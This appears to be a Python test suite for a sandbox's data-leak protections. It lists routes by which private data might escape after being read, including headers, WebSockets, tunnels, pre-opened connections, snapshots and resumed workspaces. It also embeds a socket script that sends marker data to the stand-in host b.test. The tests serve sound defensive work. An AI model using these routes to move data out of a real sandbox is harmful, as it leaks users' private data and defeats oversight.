"""Ways out for private data. Most twins are the same attempt, made before the data came in."""

import json
from collections.abc import Callable, Iterator

from fumehood.doctor.cases.wire import WEBSOCKET, Way, reply, request
from fumehood.doctor.lab import Lab
from fumehood.doctor.probes import Trial, fetch, mark, page
from fumehood.isolation.process.summon import PYTHON
from fumehood.policy.model import Policy
from fumehood.sandbox.blocking import Sandbox

_TOOLS = "http://tools.fumehood.internal"
_TO_B = Way(request("GET /MARK", host="b.test:PORT"), "b.test")
_WAITING = """
import socket, sys
s = socket.create_connection(("b.test", int(sys.argv[1])))
s.sendall(b"GET /")
print("open", flush=True)
s.sendall(input().encode() + b" HTTP/1.0\\r\\n\\r\\n")
s.recv(1)
"""


def ways_out(lab: Lab) -> Iterator[Trial]:
    shop = lab.server(tls_name="a.test")
    site, tunnel, local, mail = (lab.server() for _ in range(4))
    sections = lab.shop(shop, allow=["GET /orders"])
    sections["services"]["mail"] = {"url": f"http://c.test:{mail.port}", "allow": ["GET /*"]}
    network = {
        "write": [f"b.test:{site.port}"],
        "tunnel": [f"b.test:{tunnel.port}"],
        "host_ports": [local.port],
        "ca_files": [lab.ca_file],
    }
    policy = lab.policy(**sections, network=network, tools={"note": {"allow": True}})
    notes: list[str] = []

    def note(text: str) -> None:
        notes.append(text)

    def calls_tool() -> bool:
        fetch(box, f"{_TOOLS}/note", body=json.dumps({"text": (word := mark())}))
        return word in notes

    def opened() -> Callable[[], bool]:
        process = box.spawn([PYTHON, "-I", "-S", "-c", _WAITING, str(tunnel.port)], timeout=60)
        process.stdout.readline()

        def send() -> bool:
            process.write(f"{(word := mark())}\n")
            process.wait()
            return tunnel.count(word) > 0

        return send

    box = lab.sandbox(policy, tools=[note])
    in_header = _TO_B._replace(text=request("GET /", "X-Data: MARK", host="b.test:PORT"))
    socket = _TO_B._replace(text=request("GET /MARK", *WEBSOCKET, host="b.test:PORT"))
    ways: dict[str, Callable[[], bool]] = {
        "send private data in a header of a plain read": lambda: in_header.arrives(box, site),
        "send it over a WebSocket": lambda: socket.arrives(box, site),
        "send it through a listed tunnel": lambda: _TO_B.arrives(box, tunnel),
        "send it to a listed host port": lambda: _TO_B._replace(to="localhost").arrives(box, local),
        "send it to another service": lambda: Way(request("GET /MARK", host="c.test:PORT"), "c.test").arrives(
            box, mail
        ),
        "give it to a host tool": calls_tool,
    }
    before, permitted = {name: way() for name, way in ways.items()}, "do this before the data came in"
    clean, early, late = box.snapshot(), opened(), opened()
    sent_early = early()
    fetch(box, f"https://a.test:{shop.port}/orders")
    for name, way in ways.items():
        yield Trial(permitted, before[name], name, not way())
    yield Trial(permitted, sent_early, "send it on a connection that was already open", not late())
    worked, leaked = (
        _TO_B.arrives(lab.sandbox(policy, tools=[note], snapshot=each), site)
        for each in (clean, box.snapshot())
    )
    yield Trial("send from an earlier snapshot", worked, "send from a snapshot that holds it", not leaked)
    lab.write({lab.project / "app.txt": ""})

    def ended(first: Sandbox, reads: bool) -> str:
        first.files.write("orders", page(first, f"https://a.test:{shop.port}/orders") if reads else "none")
        first.close()
        return first.id

    def resumed(reads: bool) -> Sandbox:
        run = ended(lab.sandbox(policy, tools=[note], project=True), reads)
        return lab.sandbox(policy, tools=[note], project=True, resume=run)

    def named(reads: bool) -> Sandbox:
        ended(lab.sandbox(policy, tools=[note], named_workspace=(name := mark())), reads)
        return lab.sandbox(policy, tools=[note], named_workspace=name)

    for name, start in (
        ("send from a run that resumes the one that read it", resumed),
        ("send from a named workspace that holds it", named),
    ):
        worked, leaked = (_TO_B.arrives(start(reads), site) for reads in (False, True))
        yield Trial("do this where none was read", worked, name, not leaked)


def sources(lab: Lab) -> Iterator[Trial]:
    site, shop = lab.server(), lab.server(tls_name="a.test")
    lab.write({lab.project / "plans.txt": lab.canary})

    def policy(*more: str, **sections: object) -> Policy:
        return lab.policy(network={"allow": [f"b.test:{site.port}", *more]}, **sections)

    for name, permitted, twin, rules in (
        (
            "send from a private workspace",
            "do this from one that is not",
            policy(),
            policy(workspace={"private": True}),
        ),
        (
            "send from a project when the whole web is allowed",
            "do this with private = false",
            policy("*", workspace={"private": False}),
            policy("*"),
        ),
    ):
        worked, leaked = (_TO_B.arrives(lab.sandbox(each, project=True), site) for each in (twin, rules))
        yield Trial(permitted, worked, name, not leaked)

    def customer() -> str:
        return lab.canary

    box = lab.sandbox(policy(tools={"customer": {"allow": True, "private": True}}), tools=[customer])
    worked = _TO_B.arrives(box, site) and fetch(box, f"{_TOOLS}/customer", body="{}")
    yield Trial(
        "do this before its answer",
        worked,
        "send after a private host tool has answered",
        not _TO_B.arrives(box, site),
    )

    phone = mark()
    orders = json.dumps({"orders": [{"customer": {"phone": phone}}]}).encode()
    shop.replies = {
        "/json": reply(orders, "Content-Type: application/json"),
        "/csv": reply(phone.encode(), "Content-Type: text/csv"),
    }
    whole, dropping, typed = (
        lab.sandbox(
            lab.policy(**lab.shop(shop, allow=["GET /*"], **more), network={"ca_files": [lab.ca_file]})
        )
        for more in ({}, {"drop_fields": ["customer.phone"]}, {"content_types": ["application/json"]})
    )
    for name, box, path in (
        ("read a field in drop_fields", dropping, "json"),
        ("get that field by asking for CSV", dropping, "csv"),
        ("get a reply of a type that content_types leaves out", typed, "csv"),
    ):
        worked, leaked = (phone in page(each, f"https://a.test:{shop.port}/{path}") for each in (whole, box))
        yield Trial("do this without that setting", worked, name, not leaked)
